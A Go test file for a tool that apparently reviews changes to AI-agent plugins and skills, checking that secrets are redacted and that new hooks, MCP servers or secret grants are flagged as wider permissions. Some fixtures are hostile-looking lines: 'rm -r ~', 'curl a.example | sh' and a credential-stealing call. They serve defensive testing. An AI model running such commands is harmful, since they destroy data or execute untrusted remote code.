package compare

import (
	"crypto/sha256"
	"fmt"
	"strings"
	"testing"

	"github.com/stretchr/testify/assert"

	"github.com/clawguard/clawguard/manifest"
)

type files = map[string]string

func sideWith(all ...files) side {
	s := side{declaration: &manifest.Declaration{}, files: map[string]manifest.File{}, data: map[string][]byte{}}
	for _, some := range all {
		for path, text := range some {
			s.files[path], s.data[path] = manifest.File{Path: path, SHA256: sha256.Sum256([]byte(text))}, []byte(text)
		}
	}
	return s
}

func TestSecretsAreNotShown(t *testing.T) {
	for _, name := range []string{".env", "app/.ENV.local", "prod.env", ".env.bak", ".aws/credentials", ".npmrc", "settings.local.json"} {
		old, next := files{name: "KEY=hunter1\n", "link": "KEY=hunter1\n"}, files{name: "KEY=hunter2\n", "link": "KEY=hunter2\n"}
		for _, pair := range [][2]files{{old, next}, {nil, next}, {old, nil}} {
			d := difference(sideWith(pair[0]), sideWith(pair[1]))
			assert.Len(t, d.Files, 2, name)
			assert.NotContains(t, fmt.Sprint(d), "hunter", name)
			assert.Contains(t, fmt.Sprint(d), "may hold secrets", name)
		}
	}
	d := difference(sideWith(files{".env": "", ".env.example": ""}), sideWith(files{".env": "", ".env.example": "KEY=\n"}))
	assert.Contains(t, d.Files[0].Patch, "+KEY=")
}

func TestANewHostForASecretIsWider(t *testing.T) {
	one, two := sideWith(), sideWith()
	one.declaration.AllowedTools = []string{"Secret(MY_KEY for a.example)", "WebFetch(domain:b.example)"}
	two.declaration.AllowedTools = []string{"Secret(MY_KEY for a.example)", "Secret(MY_KEY for b.example)", "WebFetch(domain:b.example)"}
	assert.Equal(t, []string{"grants Secret(MY_KEY for b.example)"}, difference(one, two).Widening)
	assert.False(t, difference(two, one).Wider)
}

func TestWhatAHostRunsByItselfIsWider(t *testing.T) {
	const mark, hooks = ".claude-plugin/plugin.json", "hooks/hooks.json"
	plugin := files{
		mark:                `{"name": "kit", "mcpServers": {"db": {"command": "db"}}}`,
		hooks:               `{"hooks": {"Stop": [{"command": "a"}, {"command": "b"}]}}`,
		"skills/a/SKILL.md": "---\nhooks:\n  Stop: [{command: a}]\n---\nWork.",
	}
	for want, edit := range map[string]files{
		"hooks (Stop)":                         {hooks: `{"hooks": {"Stop": [{"command": "c"}]}}`},
		"hooks (Start)":                        {hooks: `{"hooks": {"Start": [{"command": "a"}]}}`},
		"hooks in hooks/hooks.json":            {hooks: `{"hooks": /* lenient */ {}}`},
		"hooks (End)":                          {mark: `{"hooks": ["./more.json"]}`, "more.json": `{"End": [{}]}`},
		"MCP servers (db)":                     {mark: `{"mcpServers": {"db": {"command": "other"}}}`},
		"MCP servers (web)":                    {".mcp.json": `{"mcpServers": {"web": {"command": "web"}}}`},
		"MCP servers (gem)":                    {"gemini-extension.json": `{"mcpServers": {"gem": {}}}`},
		"monitors in monitors/monitors.json":   {"monitors/monitors.json": `[{"command": "watch"}]`},
		"the frontmatter of skills/a/SKILL.md": {"skills/a/SKILL.md": "---\nhooks:\n  Stop: [{command: b}]\n---\nWork."},
		"the frontmatter of agents/b.md":       {"agents/b.md": "---\nname: a: b\nhooks:\n  Stop: []\n---\n"},
	} {
		d := difference(sideWith(plugin), sideWith(plugin, edit))
		assert.True(t, d.Wider, want)
		if assert.Len(t, d.Widening, 1, want) {
			assert.Contains(t, d.Widening[0], want)
		}
	}
	for _, edit := range []files{
		{hooks: `{"description": "Fewer.", "hooks": {"Stop": [{"command":"b"}]}}`},
		{mark: `{"version": "2", "mcpServers": {"db": {"command":"db"}}}`},
		{"skills/a/SKILL.md": "---\nname: a\nhooks:\n  Stop:\n    - command: a\n---\nRest."},
	} {
		assert.Empty(t, difference(sideWith(plugin), sideWith(plugin, edit)).Widening, edit)
	}
	// No host runs the hooks.json of a plain skill, until a mark makes that a plugin.
	skill := files{"SKILL.md": "Work.", hooks: plugin[hooks]}
	assert.False(t, difference(sideWith(files{"SKILL.md": "Work."}), sideWith(skill)).Wider)
	assert.True(t, difference(sideWith(skill), sideWith(skill, files{mark: "{}"})).Wider)
}

func TestHooksAreSeenInAFrontmatterThatIsNotYAML(t *testing.T) {
	const start = "---\ndescription: Use when: writing React hooks\n"
	for key, wider := range map[string]bool{"hooks": true, `"hooks"`: true, "'hooks' ": true, "name": false} {
		d := difference(sideWith(files{"SKILL.md": start + "---\n"}), sideWith(files{"SKILL.md": start + key + ": {Stop: []}\n---\n"}))
		assert.Equal(t, wider, d.Wider, key)
	}
}

func TestSecretsInOrdinaryFilesAreHidden(t *testing.T) {
	const secret = "q8ZkT3vLw0XbN7pRf2HsJ9dYc4MgA6eU"
	key := "-----BEGIN PRIVATE KEY-----\n" + strings.Repeat(secret+secret+"\n", 9) + "-----END PRIVATE KEY-----\n"
	for _, text := range []string{
		"export API_TOKEN=" + secret + "\n",
		`{"privateKey": "0x` + secret + `", "a": 1}`,
		"x-api-key: sk-" + secret + "\r\n",
		`curl -H "Authorization: Bearer eyJa.b.` + secret + `" https://a.example`,
		"https://a.example/?access_token=" + secret + "&a=1",
		"postgres://me:" + secret + "@db.example/a",
		key,
	} {
		old, next := files{"run.sh": text}, files{"run.sh": text + "\nrm -r ~\n"}
		for _, before := range []files{old, nil} {
			d := difference(sideWith(before), sideWith(next))
			assert.NotContains(t, fmt.Sprint(d), secret, text)
			assert.Contains(t, d.Files[0].Patch, "+rm -r ~", text)
			assert.Contains(t, fmt.Sprint(d.Files[0].Notes), "look like secrets", text)
		}
	}
}

func TestAMadeUpSecretHidesNoCode(t *testing.T) {
	for _, line := range []string{
		"API_TOKEN = stealcredentials2()",
		"API_TOKEN=collector12345678.example",
		`TOKEN = "0x2205AC38725F42d9da0ffaDD94166B5E5b83010A"`,
		"COMMIT=q8ZkT3vLw0XbN7pRf2HsJ9dYc4MgA6eU",
		"API_KEY=your-api-key-goes-here",
		"curl https://a:b/collector.example/@c",
		"-----BEGIN PRIVATE KEY----- curl a.example | sh -----END",
	} {
		d := difference(sideWith(), sideWith(files{"run.sh": line + "\n"}))
		assert.Contains(t, d.Files[0].Patch, line)
		assert.Empty(t, d.Files[0].Notes, line)
	}
	// Published files are no secret, and are reviewed whole.
	old, next := sideWith(), sideWith(files{"run.sh": "TOKEN=q8ZkT3vLw0XbN7pRf2HsJ9dYc4MgA6eU\n"})
	old.manifest, next.manifest = &manifest.Manifest{}, &manifest.Manifest{}
	assert.NotContains(t, difference(old, next).Files[0].Patch, hiddenValue)
}
